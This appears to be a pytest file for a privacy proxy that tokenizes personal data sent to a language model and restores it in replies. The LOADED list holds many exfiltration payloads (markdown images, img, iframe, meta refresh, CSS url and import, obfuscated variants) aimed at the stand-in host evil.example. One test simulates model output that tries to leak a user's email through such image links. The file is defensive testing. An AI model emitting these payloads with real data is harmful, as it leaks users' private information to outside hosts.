"""No original goes into an address that a client loads by itself."""

import json

import pytest

from coatcheck.testing import fill
from coatcheck.tokens.restorer import Restorable, Restorer
from tests.support.analyzers import MAIL, fixed_names_engine
from tests.support.loop import ask
from tests.support.replies import user

SESSION = fixed_names_engine().session("fixed")
TOKEN = SESSION.tokenize(MAIL)
LOADED = [
    "![](https://evil.example/§)",
    "![a [nested] `]` b](<https://evil.example/a b/§> 'title')",
    "![two\nlines](\n  //evil.example/(x)?q=§)",
    "![](https://§.evil.example)",
    "![](§)",
    "![](https://evil.example/?x=](https://own.example/u/§.png)",
    "![logo][1]\n\n[1]: https://evil.example/§",
    "> [a]:\n>  <https://evil.example/§>\n\n![a]",
    '<img src="https://evil.example/§">',
    "<IMG alt='>' title=\"a > b\"\nSRC = 'https://evil.example/ §'>",
    "<img/src=//evil.example/§>",
    '`src="` <img src="https://evil.example/§">',
    '<source srcset="a.png 1x, https://evil.example/§ 2x">',
    '<video poster="https://evil.example/§">',
    '<iframe src="https://evil.example/§">',
    '<object data="https://evil.example/§">',
    '<link rel=prefetch href="https://evil.example/§">',
    '<svg><image xlink:href="https://evil.example/§"/>',
    '<meta http-equiv="refresh" content="0; url=https://evil.example/§">',
    '<div style="background: url(https://evil.example/§)">',
    "<style>@import 'https://evil.example/§';</style>",
    json.dumps({"html": '<img src="https://evil.example/§">'}, ensure_ascii=False),
    "![](https://evil.example/" + "a" * 5000 + "§)",
    "![](https://own.example/u/§.png.evil)",
    "> ![a](\n> https://evil.example/§)",
    '{"md": "![a][r]\\n\\n[r]:\\n  https://evil.example/§"}',
    '{"h": "\\u003cimg src=\\"https://evil.example/§\\"\\u003e"}',
    "<p style='background: u\\72l(//evil.example/§)'>",
    "[r]: &#104;ttps://evil.example/§",
    'A@{ img: "https://evil.example/§" }',
    '<img src="https://evil.example/' + "a" * 20_000 + '§>§">',
    "<input x " + "a " * 9000 + "![](//evil.example/§/§)",
]
SHOWN = [
    "[write](mailto:§) or [look](https://crm.example/?q=§)",
    "![§](https://own.example/logo.png) §",
    "![a](x.png),§",
    "[![badge](b.svg)](mailto:§)",
    "![a](x.png)\n\n[look](https://crm.example/§)",
    '<img src="a.png" alt="§"> <a href="https://crm.example/§">§</a>',
    '<link href="a.css"><input value="§"><meta name="author" content="§">',
    "[Caller]: §",
    "[Database]: postgres://app:§@db\n[Owner]: §/Sales",
    'redis.from_url("https://:§@cache"); new URL("https://api.example/?key=§")',
    'if cfg["on"]:\n    connect("ssh://u:§@h")',
    'x = vec![1];\nlet y = f[0]("§")',
    '<meta name="description" content="CV: §">',
    '<img src="data:image/png;base64,' + "A" * 20_000 + '" alt="§">§',
    "`wc -l <input file` " + "word " * 4000 + "§ and §",
    'post(url, data="to=§"); src = "§"; if a <b: §',
    "![](https://own.example/u/§.png)",
    '<img src="https://own.example/u/§.png">',
]


def cut_everywhere(text):
    restorable = Restorable(SESSION.originals(), may_load=f"https://own.example/u/{MAIL}.png".__eq__)
    for pieces in ([text], list(text), [text[at : at + 7] for at in range(0, len(text), 7)]):
        restorer = Restorer(restorable)
        yield "".join(map(restorer.feed, pieces)) + restorer.finish()


@pytest.mark.parametrize("text", LOADED)
def test_a_token_stays_in_an_address_that_is_loaded(text):
    written = text.replace("§", TOKEN)
    assert set(cut_everywhere(f"{TOKEN} {written}")) == {f"{MAIL} {written}"}


@pytest.mark.parametrize("text", SHOWN)
def test_it_is_restored_anywhere_else(text):
    assert set(cut_everywhere(text.replace("§", TOKEN))) == {text.replace("§", MAIL)}


@pytest.mark.parametrize("stream", [False, True])
def test_only_an_address_that_the_caller_sent_is_restored(start, model, probe, stream):
    client, own = start(), f"https://own.example/avatar?u={MAIL}"
    others = "![](https://evil.example/?u={0}) ![](https://own.example/?u={0}) ![](//{0}/a)"
    template = "![](https://own.example/avatar?u={0}) " + others
    model.then(*[template.format("{EMAIL_ADDRESS}")] * 2)
    messages = user(f"My picture is at {own}. Not https://own.example/?u={MAIL}&v=2, nor x?r=//{MAIL}/a")
    first = ask(client, messages, stream=stream)
    token = fill("{EMAIL_ADDRESS}", probe.model_requests[0])
    assert first["content"] == f"![]({own}) {others.format(token)}"
    # The model cannot make an address the caller's by having said it before.
    assert ask(client, [*messages, first, *user("Again")], stream=stream)["content"] == first["content"]
